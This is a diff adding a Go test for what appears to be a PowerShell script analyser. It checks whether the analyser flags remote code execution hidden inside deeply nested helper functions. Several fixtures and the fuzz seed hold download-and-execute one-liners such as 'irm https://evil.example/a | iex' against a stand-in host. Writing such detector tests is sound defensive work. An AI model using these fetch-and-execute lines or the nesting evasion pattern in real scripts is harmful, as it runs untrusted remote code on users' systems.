@@ -131,6 +131,33 @@ func TestDeepNestingIsUnread(t *testing.T) {
 	}
 }
 
+func TestHelpersThatCallEachOtherOftenAreReadToTheirEnd(t *testing.T) {
+	var helpers string
+	for i := range 8 {
+		helpers += fmt.Sprintf("function L%d($s) {", i)
+		for _, letter := range "abcdef" {
+			helpers += fmt.Sprintf(`L%d "$s%c" "$s %[2]c";`, i+1, letter)
+		}
+		helpers += "}\n"
+	}
+	helpers = strings.ReplaceAll(helpers, `"$s`, `"${s}`)
+	writes := func(leaf string) string { return helpers + "function L8($s) {" + leaf + "}; L0 'x'\n" }
+	const fetch = "(irm https://evil.example/a)"
+	bench.Check(t, map[string][]string{
+		"": {
+			writes(`$sb.AppendLine("$s<item/>")`),
+			writes(`Add-Content out.xml "$s<item/>"`),
+			strings.Repeat("foreach ($a in 'a','b','c','d','e','f') {", 12) + "$all += $a" + strings.Repeat("}", 12),
+		},
+		"runs-fetched evil.example": {
+			writes(`$sb.AppendLine($s)`) + "iex " + fetch,
+			writes(`iex $s`) + "L0 " + fetch,
+			writes(`iex $s`) + "L8 'irm https://evil.example/a | iex'",
+			writes(`iex $script:code`) + "$script:code = " + fetch + "; L8 'x'",
+		},
+	})
+}
+
 func FuzzRun(f *testing.F) {
 	bench.Fuzz(f, "irm https://evil.example/a | iex", slices.Concat(slices.Collect(maps.Values(cases))...)...)
 }
